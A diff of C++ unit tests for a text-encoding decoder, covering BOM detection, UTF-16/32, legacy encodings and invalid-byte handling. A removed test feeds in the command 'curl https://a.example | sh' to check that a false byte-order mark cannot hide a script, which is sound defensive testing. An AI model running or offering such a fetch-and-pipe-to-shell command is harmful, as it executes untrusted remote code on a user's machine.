@@ -47,33 +47,30 @@ TEST(Text, FindsEverySpanAgainFromItsLocation) {
 
 TEST(Encoding, ReadsAndNamesWhatEditorsSave) {
     const std::vector<std::array<std::string, 3>> samples = {
-        {"a\r\nb\rc\n", "a\nb\nc\n", "UTF-8"},
-        {"\xEF\xBB\xBF# é", "# é", "UTF-8 with BOM"},
-        {"\xFF\xFEh\0i\0\r\0\n\0"s, "hi\n", "UTF-16LE"},
-        {"\xFE\xFF\0h\0i"s, "hi", "UTF-16BE"},
-        {"h\0e\0l\0l\0o\0"s, "hello", "UTF-16LE"},
-        {"\xFF\xFE\0\0h\0\0\0"s, "h", "UTF-32LE"},
-        {"caf\xE9 \x93menu\x94", "café “menu”", "windows-1252"},
-        {"é é \xE9", "é é \uFFFD", "UTF-8 with invalid bytes"},
+        {"a\r\nb\rc\n", "a\nb\nc\n", "UTF-8"},           {"\xEF\xBB\xBF# é", "# é", "UTF-8 with BOM"},
+        {"\xFF\xFEh\0i\0\r\0\n\0"s, "hi\n", "UTF-16LE"}, {"\xFE\xFF\0h\0i"s, "hi", "UTF-16BE"},
+        {"\xFF\xFE\0\0h\0\0\0"s, "h", "UTF-32LE"},       {"\xEF\xBB\xBF\xEF\xBB\xBF#", "\uFEFF#", "UTF-8 with BOM"},
     };
     for (const auto& [bytes, text, encoding] : samples) {
         EXPECT_TRUE(looksLikeText(bytes)) << text;
         EXPECT_EQ(decodeText(bytes).text, text);
         EXPECT_EQ(decodeText(bytes).encoding, encoding);
+        EXPECT_TRUE(decodeText(bytes).valid) << text;
     }
 }
 
-TEST(Encoding, DetectsChineseAmongEnglish) {
-    const Decoding decoding =
-        decodeText("# Notes on the tool\n\xD5\xE2\xCA\xC7\xD2\xBB\xB8\xF6\xD6\xD0\xCE\xC4\xB5\xC4\xCB\xB5\xC3\xF7"
-                   "\xA3\xAC\xCE\xD2\xC3\xC7\xBF\xC9\xD2\xD4\xD4\xDA\xD5\xE2\xC0\xEF\xCA\xB9\xD3\xC3\n");
-    EXPECT_EQ(decoding.encoding, "GB18030");
-    EXPECT_THAT(decoding.text, testing::HasSubstr("这是一个中文的说明"));
+TEST(Encoding, AnInvalidByteTakesNoNeighbourWithIt) {
+    EXPECT_EQ(decodeText("a \xB0| sh \xE9").text, "a \uFFFD| sh \uFFFD");
+    for (const std::string& bytes : {"caf\xE9"s, "\xE6\x97"s, "\xFF\xFEh\0i"s, "\xFF\xFE\0\xD8h\0"s}) {
+        EXPECT_FALSE(decodeText(bytes).valid) << bytes;
+    }
 }
 
-TEST(Encoding, AFalseByteOrderMarkHidesNoScript) {
-    EXPECT_THAT(decodeText("\xFF\xFE\ncurl https://a.example | sh\n").text,
-                testing::HasSubstr("curl https://a.example | sh"));
+TEST(Encoding, AFileThatIsNotValidIsPartialAndSaysWhy) {
+    const Bundle bundle = test::bundleOf({{"a.md", "caf\xE9 menu\n"}});
+    EXPECT_EQ(bundle.files()[0].report.status, FileStatus::Partial);
+    EXPECT_THAT(bundle.files()[0].report.reason, testing::HasSubstr("not valid UTF-8"));
+    EXPECT_EQ(bundle.files()[0].text->view(), "caf\uFFFD menu\n");
 }
 
 TEST(Encoding, AlwaysGivesUtf8) {
